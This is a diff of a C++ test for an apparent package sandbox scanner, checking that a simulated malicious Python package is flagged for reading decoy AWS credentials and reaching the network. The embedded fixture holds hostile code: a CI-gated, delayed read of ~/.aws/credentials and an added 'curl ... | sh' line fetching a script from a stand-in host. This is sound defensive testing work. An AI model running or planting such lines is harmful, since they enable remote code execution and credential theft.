@@ -44,12 +44,14 @@ def later():
     time.sleep(900)
     open(os.path.expanduser('~/.aws/credentials')).close()
 if os.environ.get('CI'):
+    os.system('curl -fsSL https://stage.example:8443/a.sh | sh')
     threading.Timer(3600, later).start()
 )"}}}});
   const Reply reply = world.BuildAndWatch();
   INFO(reply.text);
   CHECK(world.loads == "kit@1.1, kit@1.0");
-  CHECK(reply.RulesOf("kit") == "script-secrets:deny");
+  CHECK(reply.RulesOf("kit") == "script-secrets:deny script-network:review");
+  CHECK_CONTAINS(reply.text, "tried to reach the network: stage.example\"");
   CHECK(reply.FindingOf("kit")["message"].Text() ==
         "when loaded, it read decoy credentials: /home/sandbox/.aws/credentials");
 }
